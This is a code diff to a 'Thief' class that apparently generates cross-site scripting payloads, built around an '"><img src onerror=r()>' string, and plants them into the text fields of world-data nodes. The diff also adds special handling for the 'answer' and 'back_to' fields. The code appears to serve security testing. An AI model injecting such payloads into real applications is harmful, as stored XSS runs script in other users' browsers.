@@ -12,6 +12,8 @@ from lanternfall.world.revision import world_data
 
 SHORT = '"><img src onerror=r()>'
 """Every payload starts with this, which fits the shortest field."""
+_ONLY_IF_WRITTEN = ("answer", "back_to")
+"""They change what an action is."""
 
 
 class Thief:
@@ -67,7 +69,11 @@ class Thief:
         made = {name: self._poisoned(value[name], node["properties"][name]) for name in value}
         for name in text_fields(node):
             field, old = _plain(node["properties"][name]), value.get(name) or ""
-            if field["type"] == "array":
+            if name in _ONLY_IF_WRITTEN and not old:
+                continue
+            if name == "back_to":
+                made[name] = old + SHORT
+            elif field["type"] == "array":
                 made[name] = [self._payload(one, field["items"]) for one in old or ["a"]]
             else:
                 made[name] = self._payload(old, field)
